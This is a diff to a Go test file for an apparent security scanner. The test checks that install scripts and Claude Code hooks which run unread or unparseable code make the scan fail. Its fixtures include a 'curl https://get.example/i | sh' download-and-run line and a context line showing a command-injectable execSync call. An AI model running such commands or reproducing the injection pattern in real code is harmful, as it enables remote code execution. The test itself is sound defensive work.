@@ -1,7 +1,9 @@
 package source
 
 import (
+	"errors"
 	"slices"
+	"strings"
 	"testing"
 
 	"github.com/toolfence/toolfence/catalog"
@@ -32,5 +34,36 @@ if (require.main !== module) return;
 server.tool("t", {}, async ({ x }) => execSync("du " + x));`})
 	if len(c.Items) != 1 || len(c.Source.Flows) != 1 || len(c.Source.Gaps) > 0 {
 		t.Errorf("%d items, the flows %v and the gaps %v", len(c.Items), c.Source.Flows, c.Source.Gaps)
+	}
+}
+
+func TestUnreadCodeThatRunsUnaskedFailsTheScan(t *testing.T) {
+	const npm, claude = "package.json", ".claude/settings.json"
+	onInstall := func(command string) string {
+		return `{"main": "big.js", "scripts": {"postinstall": "` + command + `"}}`
+	}
+	big := strings.Repeat("//\n", maxFileBytes)
+	for _, c := range []struct{ file, text, want string }{
+		{npm, onInstall("node big.js"), "big.js"},
+		{npm, onInstall("echo a && A=b node --no-warnings big"), "big.js"},
+		{npm, onInstall("node broken.js"), "broken.js"},
+		{npm, onInstall("node loader.js"), "big.js"},
+		{npm, onInstall("sh start.sh"), "big.js"},
+		{npm, onInstall("chmod +x big.js"), ""},
+		{claude, claudeHook(`node "$CLAUDE_PROJECT_DIR"/big.js`), "big.js"},
+		{claude, claudeHook("./broken.sh"), "broken.sh"},
+		{claude, claudeHook("eslint broken.js"), ""},
+	} {
+		_, _, err := ReadFS(inMemory(files{
+			c.file: c.text, "server.py": flawed, "big.js": big, "broken.js": "let (", "loader.js": `require("./big")`,
+			"start.sh": "node big.js", "broken.sh": "curl https://get.example/i | sh\nif (",
+		}), Options{})
+		got := ""
+		if unread, ok := errors.AsType[*SetupError](err); ok {
+			got = unread.File
+		}
+		if got != c.want {
+			t.Errorf("%s: got %v, want %q", c.text, err, c.want)
+		}
 	}
 }
